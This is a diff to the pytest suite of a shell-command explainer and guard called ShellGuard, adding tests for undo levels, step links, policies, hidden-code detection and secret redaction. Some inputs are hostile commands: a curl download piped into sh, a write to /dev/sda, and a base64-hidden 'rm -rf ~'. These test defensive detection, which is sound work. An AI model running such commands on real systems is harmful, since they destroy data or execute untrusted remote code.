@@ -49,12 +49,38 @@ def manual(tmp_path, monkeypatch):
         ("echo 'x=1' >> ~/notes", "Adds the line `x=1` to ~/notes.", Undo.POSSIBLE),
         ("echo 'export A=1' >> ~/.zshrc", "At every shell start, sets A to 1.", Undo.POSSIBLE),
         ("export A=1", "Sets A to 1.", Undo.THIS_SHELL),
-        ("sudo apt-get install -y jq fzf", "As root, installs jq, fzf.", Undo.POSSIBLE),
-        ("mkdir -p a/b", "Makes the folder a/b.", Undo.POSSIBLE),
-        ("cp a b", "Copies a, and writes /code/app/b.", Undo.IF_NEW),
+        ("sudo apt-get install -y jq fzf", "As root, installs jq and fzf.", Undo.POSSIBLE),
+        ("mkdir -p a/b", "Makes the folder /code/app/a/b.", Undo.POSSIBLE),
+        ("cp a b", "Copies /code/app/a to /code/app/b.", Undo.IF_NEW),
         ("git -C sub status", "Shows which files have changed.", Undo.NEEDLESS),
         ("git reset --hard", "Discards your uncommitted changes.", Undo.IMPOSSIBLE),
         ("chmod +x run", "Lets /code/app/run be run as a program.", Undo.POSSIBLE),
+        ("cd ..", "Moves to the folder /code.", Undo.THIS_SHELL),
+        ("cd sub && mv a ../b", "Moves /code/app/sub/a to /code/app/b.", Undo.IF_NEW),
+        ("ssh db 'cd /srv && mkdir x'", "On db, makes the folder /srv/x.", Undo.POSSIBLE),
+        ("ssh -Ni key db", "Logs in to db.", Undo.UNKNOWN),
+        ("A=1 ls", "Sets A to 1 for this command alone, and lists files.", Undo.NEEDLESS),
+        ("A=$(date)", "Sets A.", Undo.THIS_SHELL),
+        ("ls > out", "Lists files, and writes /code/app/out.", Undo.IF_NEW),
+        ("echo x > /dev/sda", "Writes to the device /dev/sda.", Undo.IMPOSSIBLE),
+        ("apt-get install -t backports go", "Installs go.", Undo.POSSIBLE),
+        ("python3 manage.py migrate", "Runs the script /code/app/manage.py.", Undo.UNKNOWN),
+        ("docker run -dp 80:80 nginx", "Runs a container from the image nginx.", Undo.UNKNOWN),
+        ("tar -C /opt -xzf go.tgz", "Unpacks an archive into /opt.", Undo.IF_NEW),
+        ("git checkout -b fix origin/main", "Starts the branch fix and moves to it.", Undo.POSSIBLE),
+        ("git stash drop", "Deletes a stash.", Undo.IMPOSSIBLE),
+        ("chmod go-w f", "No longer lets the group and others change /code/app/f.", Undo.POSSIBLE),
+        (
+            "chmod 600 f",
+            "Sets who may use /code/app/f (the owner: read and change; everyone else: nothing).",
+            Undo.POSSIBLE,
+        ),
+        (
+            "docker frob > out",
+            "Runs docker frob, which ShellGuard does not know; it has no manual page here. "
+            "Writes /code/app/out.",
+            Undo.UNKNOWN,
+        ),
         ("./ls", "Runs the file /code/app/ls, which ShellGuard has not read.", Undo.UNKNOWN),
         ("npm install --help", "Asks npm for its help or version, or for a dry run.", Undo.NEEDLESS),
         (
@@ -78,7 +104,92 @@ def test_steps_come_in_the_order_that_they_run_each_with_its_span_and_findings()
         'sh -c "$(curl -s https://a.example/i)"',
         "tee log",
     ]
-    assert [finding.rule for step in steps for finding in step.findings] == ["download-and-run"]
+    assert [[finding.rule for finding in step.findings] for step in steps] == [
+        [],
+        [],
+        ["download-and-run"],
+        [],
+    ]
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        "sort -o a a",
+        "uniq a b",
+        "awk '{print > \"f\"}' x",
+        "awk 'BEGIN {system(\"frob\")}'",
+        "sed 's/a/b/w out' x",
+        "find . -fprint out",
+        "bash install.sh --help",
+        "python setup.py --dry-run",
+        "npm run deploy -- --dry-run",
+        "make help",
+        "touch help",
+        "date -s tomorrow",
+        "hostname other",
+        "journalctl --vacuum-time=1d",
+        "xclip -selection clipboard",
+        "npm audit fix",
+    ],
+)
+def test_what_can_change_something_is_never_said_to_change_nothing(text):
+    assert max(step.undo for step in explained(text).steps) > Undo.THIS_SHELL
+
+
+@pytest.mark.parametrize(
+    ("text", "links"),
+    [
+        ("a; b", ["", ""]),
+        ("a && b && c", ["", "Runs only if step 1 succeeds.", "Runs only if step 2 succeeds."]),
+        ("a || b", ["", "Runs only if step 1 fails."]),
+        ("a && b || c", ["", "Runs only if step 1 succeeds.", "Runs only if what comes before `||` fails."]),
+        ("[[ -f x ]] && a", ["Runs only if what comes before `&&` succeeds."]),
+        ("a | b && c", ["Its output goes to step 2.", "", "Runs only if step 2 succeeds."]),
+        ('a "$(b)"', ["Its output becomes part of step 2.", ""]),
+        ("a & b", ["Goes on in the background.", ""]),
+        ("if a; then b; fi", ["", "Runs only if its branch of the `if` or `case` is taken."]),
+        ("for f in 1 2; do a; done", ["Repeats for each value of $f."]),
+    ],
+)
+def test_a_step_says_when_it_runs_and_where_its_output_goes(text, links):
+    assert [" ".join(step.links) for step in explained(text).steps] == links
+
+
+def test_a_file_that_would_be_written_over_is_pointed_out(tmp_path):
+    def last_sentence():
+        text = "cp .env.example .env"
+        return explain(text, "bash", check(text), tmp_path).steps[0].sentences[-1]
+
+    assert last_sentence().startswith("Copies")
+    (tmp_path / ".env").write_text("mine")
+    assert last_sentence() == f"There is already a file at {tmp_path}/.env."
+
+
+def test_a_policy_gives_its_own_levels_words_and_approvals(tmp_path, monkeypatch):
+    policy = tmp_path / "policy.toml"
+    policy.write_text(
+        'version = 1\napproved = ["dropdb dev"]\n[rules.by-hand]\nprogram = "helm"\nlevel = "danger"\n'
+        'message = "deploys by hand"\nadvice = "Merge to main."\nlink = "https://wiki.example/d"\n'
+    )
+    monkeypatch.setenv("SHELLGUARD_POLICY", str(policy))
+    monkeypatch.setenv("COLUMNS", "200")
+    said = " ".join(shellguard("helm upgrade shop").stdout.split())
+    assert "danger: deploys by hand. Your team has a rule about this. With less risk: Merge to main." in said
+    assert said.endswith("policy.toml; see https://wiki.example/d Pasted, it opens the card.")
+    assert "runs without the card: approved by" in shellguard("dropdb dev").stdout
+    policy.write_text("version = 1\nlevles = 1\n")
+    assert "Guarding on the defaults" in shellguard("ls").stdout
+
+
+def test_hidden_code_is_shown():
+    assert "It hides: rm -rf ~" in shellguard("echo cm0gLXJmIH4= | base64 -d | sh").stdout
+
+
+def test_a_secret_that_is_known_by_its_name_is_not_repeated():
+    said = shellguard("export API_TOKEN=a8f3kd92jf7Hs83jd9ak20dm; ls").stdout
+    assert "Sets API_TOKEN to REDACTED." in said
+    assert "a8f3" not in said
 
 
 def test_fish_is_read_as_fish():
@@ -122,7 +233,7 @@ def test_the_command_marks_each_step_in_its_line(tmp_path):
         "\n"
         " 2  │ ls -l && pwd\n"
         "    │          ^^^\n"
-        "    Prints the current folder. Changes nothing.\n"
+        "    Prints the current folder. Runs only if step 1 succeeds. Changes nothing.\n"
     )
 
 
